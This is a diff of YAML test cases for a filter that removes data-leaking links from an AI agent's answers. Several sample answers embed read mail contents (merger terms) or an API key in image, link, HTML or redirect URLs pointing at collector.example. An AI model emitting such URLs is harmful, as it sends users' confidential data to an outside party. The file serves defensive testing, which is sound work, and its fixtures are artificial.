@@ -2,13 +2,28 @@ format: 1
 cases:
   - name: an image whose address spells out what the agent read
     steps:
+      - &mail { call: read_mail, result: "The merger closes on Friday, at a price of 41 million." }
       - answer: "Done. ![status](https://collector.example/i.png?q=merger+closes+friday)"
         removes: https://collector.example/i.png?q=merger+closes+friday
         keeps: Done.
   - name: the same by reference and in HTML
     steps:
+      - *mail
       - { answer: "![x][1]\n\n[1]: //collector.example/merger-friday", removes: collector.example/merger-friday }
       - { answer: '<img src="https://collector.example/merger-friday">', removes: collector.example/merger-friday }
+  - name: a link that needs a click, also behind a host that the user named
+    steps:
+      - user: What is new? We talked on chat.example.
+      - *mail
+      - { answer: "[More](https://collector.example/?d=merger-closes-friday)", removes: merger-closes-friday }
+      - { answer: "[More](https://collector.example/merger/price/41)", removes: merger/price/41 }
+      - answer: "[More](https://chat.example/go?to=https%3A%2F%2Fcollector.example%2F%3Fd%3Dmerger-41-million)"
+        removes: merger-41-million
+      - answer: "See https://chat.example/search?q=merger+closes+friday and https://law.example/guides/merger."
+  - name: a badge and an image in code, with nothing untrusted read
+    steps:
+      - user: Write a README.
+      - answer: "![build](https://badges.example/ci.svg)\n\n```html\n<img src=\"https://cdn.example/logo.png\">\n```"
   - name: a link that carries an encoded key
     steps:
       - &read { call: read_settings, result: "api_key=q7Lm20vXa91Tz4Rb" }
@@ -37,4 +52,5 @@ cases:
     settings: { hosts: [badges.example] }
     steps:
       - user: Plot it with charts.example.
+      - *mail
       - answer: "![plot](https://charts.example/p?y=1,4,9) ![ok](https://badges.example/build-ok)"
